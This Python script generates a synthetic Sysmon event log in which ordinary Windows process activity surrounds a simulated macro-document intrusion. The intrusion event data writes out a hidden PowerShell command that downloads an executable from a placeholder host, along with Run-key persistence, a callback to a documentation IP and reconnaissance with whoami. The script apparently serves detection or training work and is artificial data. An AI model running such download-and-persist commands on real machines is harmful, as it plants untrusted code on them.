"""A Sysmon log as JSON Lines: an ordinary morning, then a document that starts an intrusion. Nothing in it was run."""

import json
import random
from datetime import UTC, datetime, timedelta
from pathlib import Path

HOST = "desk-07.example.org"
SYSTEM = r"C:\Windows\System32"
OFFICE = r"C:\Program Files\Microsoft Office\root\Office16"
BROWSER = r"C:\Program Files\Mozilla Firefox\firefox.exe"
DROPPED = r"C:\Users\Public\sync.exe"
ORDINARY = (
    (rf"{SYSTEM}\services.exe", rf"{SYSTEM}\svchost.exe", "-k netsvcs -p"),
    (rf"{SYSTEM}\svchost.exe", rf"{SYSTEM}\taskhostw.exe", "Logon"),
    (rf"{SYSTEM}\svchost.exe", rf"{SYSTEM}\RuntimeBroker.exe", "-Embedding"),
    (rf"{SYSTEM}\SearchIndexer.exe", rf"{SYSTEM}\SearchFilterHost.exe", "0 820 824"),
    (r"C:\Windows\explorer.exe", BROWSER, ""),
    (r"C:\Windows\explorer.exe", rf"{OFFICE}\EXCEL.EXE", r'"C:\Users\user\Documents\budget.xlsx"'),
    (r"C:\Windows\explorer.exe", rf"{SYSTEM}\notepad.exe", r"C:\Users\user\Documents\notes.txt"),
)


class Log:
    def __init__(self, start: datetime) -> None:
        self.now, self.lines = start, []
        self._pids: dict[str, int] = {}

    def add(self, code: int, image: str, **fields: object) -> None:
        self.now += timedelta(seconds=2)
        system = {"Channel": "Microsoft-Windows-Sysmon/Operational", "Computer": HOST, "EventID": code}
        system |= {"EventRecordID": len(self.lines) + 1, "TimeCreated": {"SystemTime": self.now.isoformat()}}
        data = {"ProcessId": self._pid(image), "Image": image, **fields}
        self.lines.append(json.dumps({"Event": {"System": system, "EventData": data}}))

    def start(self, parent: str, image: str, arguments: str = "") -> None:
        parent_pid = self._pid(parent)
        self._pids[image] = 2000 + 4 * len(self.lines)
        self.add(1, image, CommandLine=f'"{image}" {arguments}'.strip(), ParentProcessId=parent_pid, ParentImage=parent)

    def _pid(self, image: str) -> int:
        return self._pids.setdefault(image, 600 + 4 * len(self._pids))


def ordinary(log: Log, starts: int, seed: int = 0) -> None:
    rng = random.Random(seed)
    for _ in range(starts):
        log.now += timedelta(seconds=rng.randrange(120))
        log.start(*rng.choice(ORDINARY))


def intrusion(log: Log) -> None:
    word, shell = rf"{OFFICE}\WINWORD.EXE", rf"{SYSTEM}\WindowsPowerShell\v1.0\powershell.exe"
    log.start(r"C:\Windows\explorer.exe", word, r'"C:\Users\user\Downloads\invoice.docm"')
    log.start(word, shell, f"-nop -w hidden iwr https://files.example.net/sync -OutFile {DROPPED}")
    log.add(11, shell, TargetFilename=DROPPED)
    log.start(shell, DROPPED)
    run_key = r"HKU\S-1-5-21-1-2-3-1001\Software\Microsoft\Windows\CurrentVersion\Run\Sync"
    log.add(13, DROPPED, EventType="SetValue", TargetObject=run_key, Details=DROPPED)
    log.add(3, DROPPED, DestinationIp="203.0.113.9", DestinationPort=8443)
    log.start(DROPPED, rf"{SYSTEM}\whoami.exe", "/all")


def make(folder: Path) -> None:
    log = Log(datetime(2026, 3, 1, 7, 0, tzinfo=UTC))
    ordinary(log, 55)
    intrusion(log)
    ordinary(log, 15, seed=1)
    (folder / "desk-07-sysmon.jsonl").write_text("\n".join(log.lines) + "\n", newline="\n")
